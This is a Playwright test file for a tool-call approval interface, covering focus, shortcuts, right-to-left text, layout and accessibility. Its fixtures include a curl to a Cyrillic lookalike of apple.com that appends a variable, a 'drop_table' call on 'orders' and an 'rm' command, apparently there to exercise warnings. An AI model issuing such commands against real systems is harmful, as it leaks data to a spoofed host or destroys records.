import { expect, type Locator, type Page, test } from '@playwright/test'
import { bundle, kitSheet } from './support/assets.ts'
import { axeOn } from './support/axe.ts'
import type { Scene } from './support/places-page.tsx'

const ORIGIN = 'http://127.0.0.1/'
const accepts = { reason: true, editedArgs: true }
const command = (approvalId: string, text: string) => ({
  approvalId,
  toolName: 'terminal',
  args: { command: text },
  accepts,
})
const card = (page: Page, id: string) => page.locator(`[data-approval-id="${id}"]`)

/** Draws a scene, and gives the page that shows it. The route answers; no server is involved. */
async function open(page: Page, scene: Scene, { stopClock = false } = {}) {
  if (stopClock) {
    await page.clock.install({ time: 0 })
    await page.clock.pauseAt(3_600_000)
  }
  const styles = await kitSheet('styles.css')
  const body = `<!doctype html><html lang="${scene.language ?? 'en'}"><meta charset="utf-8"><title>Host</title><style>${styles} body { font-family: sans-serif }</style><main>`
  await page.route('**', (route) => route.fulfill({ contentType: 'text/html', body }))
  await page.goto(ORIGIN)
  await page.addScriptTag({ content: await bundle('places-page.tsx'), type: 'module' })
  await page.waitForFunction(() => 'draw' in window, undefined, { polling: 50 })
  const popup = scene.place === 'window' ? page.waitForEvent('popup') : page
  await page.evaluate((given) => window.draw(given), scene)
  const shown = await popup
  await shown.locator('[data-approval-id]').first().waitFor()
  return shown
}

async function middleOf(locator: Locator) {
  const { x, y, width, height } = (await locator.boundingBox())!
  return [x + width / 2, y + height / 2] as const
}

for (const place of ['shadow', 'dialog', 'window'] as const) {
  test(`in a ${place}: announces, guards presses, keeps focus and takes shortcuts`, async ({
    page,
  }) => {
    const calls = [command('a', 'git log'), command('b', 'pwd')]
    const shown = await open(page, { place, calls }, { stopClock: true })
    const allow = card(shown, 'a').locator('[data-choice="allow_once"]')
    const region = shown.locator(place === 'dialog' ? 'dialog > .tc-live' : '.tc-live')
    await page.clock.runFor(1000)
    await expect(region).toHaveText('2 waiting for approval: terminal git log')
    expect(await region.boundingBox()).toMatchObject({ width: 1, height: 1 })

    const [x, y] = await middleOf(allow)
    await shown.mouse.move(x, y + 30)
    await card(shown, 'a').evaluate(({ style }) => (style.translate = '0 30px'))
    await shown.mouse.down()
    await shown.mouse.up()
    await expect(card(shown, 'a')).toHaveAttribute('data-status', 'pending')
    await page.clock.runFor(1000)
    await shown.mouse.down()
    await shown.mouse.up()
    await expect(card(shown, 'a')).toHaveAttribute('data-status', 'allowed')
    await expect(card(shown, 'a')).toBeFocused()

    await shown.mouse.move(0, 0)
    await page.clock.runFor(1000)
    await shown.keyboard.press('Control+Shift+Enter')
    await expect(card(shown, 'b')).toHaveAttribute('data-status', 'allowed')
  })
}

test('a second shortcut never allows a call that the first has only just brought into view', async ({
  page,
}) => {
  await page.setViewportSize({ width: 360, height: 640 })
  await open(page, { calls: [command('a', 'git log'), command('b', 'rm a')] }, { stopClock: true })
  await page.clock.runFor(1000)
  const second = card(page, 'b').locator('[data-choice="allow_once"]')
  await page.setViewportSize({ width: 360, height: Math.floor((await second.boundingBox())!.y) })
  await page.keyboard.press('Control+Shift+Enter')
  await page.clock.runFor(120)
  await expect(second).toBeInViewport({ ratio: 0.6 })
  await page.keyboard.press('Control+Shift+Enter')
  await expect(card(page, 'a')).toHaveAttribute('data-status', 'allowed')
  await expect(card(page, 'b')).toHaveAttribute('data-status', 'pending')
  await page.clock.runFor(1000)
  await page.keyboard.press('Control+Shift+Enter')
  await expect(card(page, 'b')).toHaveAttribute('data-status', 'allowed')
})

test('the offscreen counter shows only while a call is out of view', async ({ page }) => {
  await open(page, { calls: [command('a', 'ls')], gap: 2000 })
  await page.getByRole('button', { name: 'Review' }).dispatchEvent('click')
  await expect(card(page, 'a')).toBeInViewport()
  await expect(page.getByText('1 waiting for approval')).toHaveCount(0)
  await page.evaluate(() => scrollTo(0, 0))
  await expect(page.getByText('1 waiting for approval')).toHaveCount(1)
})

/** How far from the left a word is drawn, wherever an element has it. */
const leftOf = (element: Locator, word: string) =>
  element.evaluate((root, wanted) => {
    const walker = document.createTreeWalker(root, NodeFilter.SHOW_TEXT)
    while (walker.nextNode() && !walker.currentNode.textContent!.includes(wanted));
    const range = new Range()
    const start = walker.currentNode.textContent!.indexOf(wanted)
    range.setStart(walker.currentNode, start)
    range.setEnd(walker.currentNode, start + wanted.length)
    return range.getBoundingClientRect().left
  }, word)

for (const plain of [true, false]) {
  test(`words are in the order that they run, in the ${plain ? 'plain' : 'rich'} preview`, async ({
    page,
  }) => {
    const calls = [
      command('a', 'mv ישן חדש && ls'),
      command('b', 'sh -c "mv قديم جديد"'),
      { approvalId: 'c', toolName: 'send', args: { body: 'שלום עולם' } },
    ]
    await open(page, { calls, plain })
    const inOrder = async (place: Locator, first: string, second: string) =>
      (await leftOf(place, first)) < (await leftOf(place, second))
    expect(await inOrder(card(page, 'a'), 'ישן', 'חדש')).toBe(true)
    expect(await inOrder(card(page, 'a').locator('[data-part="covers"]'), 'ישן', 'חדש')).toBe(true)
    expect(await inOrder(card(page, 'b'), 'قديم', 'جديد')).toBe(true)
    // A message is language, and reads from the right.
    expect(await inOrder(card(page, 'c'), 'עולם', 'שלום')).toBe(true)
  })
}

test('the inbox does not shift under the pointer when an earlier call ends', async ({ page }) => {
  await page.clock.install()
  await open(page, { refunds: 3 })
  const allow = page.locator('[data-choice="allow_once"]').last()
  await allow.hover()
  const before = await allow.boundingBox()
  await page.evaluate(() =>
    Promise.all([window.denyRefund(0, ''), window.denyRefund(1, 'No.\n'.repeat(6))]),
  )
  await page.clock.fastForward(3000)
  await expect(page.getByText('Denied by cy')).toHaveCount(2)
  expect(await allow.boundingBox()).toEqual(before)
})

const MANY_STATES: Scene['calls'] = [
  command('a', 'cd /shop && git log -3 | head && npm test'),
  command('b', 'curl https://\u0430pple.com/$ID'),
  {
    approvalId: 'c',
    toolName: 'send_email',
    args: { to: 'a@b.test', body: 'Hi,\n\nThanks', draft: true },
    accepts,
  },
  { approvalId: 'd', toolName: 'drop_table', args: { table: 'orders' }, expiresInMs: 59_000 },
  {
    approvalId: 'e',
    toolName: 'refund',
    args: { order: 1 },
    approvers: ['finance'],
    choices: [{ id: 'deny_once', effect: 'deny' }],
  },
  {
    approvalId: 'f',
    toolName: 'Edit',
    args: { file_path: 'a.ts', edits: [{ old_string: 'a', new_string: 'b' }] },
  },
  {
    ...command('g', 'git log'),
    outcome: {
      status: 'allowed',
      by: 'rule',
      execution: 'done',
      rule: { id: 'r', covers: 'git log …' },
    },
  },
  { ...command('h', 'ls'), outcome: { status: 'cancelled', confirmed: false } },
  { ...command('i', 'ls'), outcome: { status: 'denied', by: 'user', reason: 'Not now' } },
]

for (const language of ['de', 'ja'] as const) {
  for (const variant of ['card', 'inline'] as const) {
    test(`${language} fits 360 px and is accessible, as ${variant}`, async ({ page }) => {
      await page.setViewportSize({ width: 360, height: 640 })
      await open(page, { language, variant, calls: MANY_STATES })
      await card(page, 'c').locator('[data-part="more"] > button').press('Enter')
      await card(page, 'c').locator('.tc-edit').press('Enter')
      await expect(card(page, 'c').locator('.tc-form')).toBeVisible()
      await card(page, 'd').locator('[data-part="picker"] > button').press('Enter')
      await card(page, 'd').getByRole('combobox').nth(1).selectOption('any')
      await expect(card(page, 'd').locator('.tc-pick .tc-warning')).toBeVisible()
      await expect(page.locator('[data-arming]')).toHaveCount(0)
      expect(await page.evaluate(() => document.documentElement.scrollWidth)).toBe(360)
      const { violations } = await axeOn(page).analyze()
      expect(violations).toEqual([])
    })
  }
}
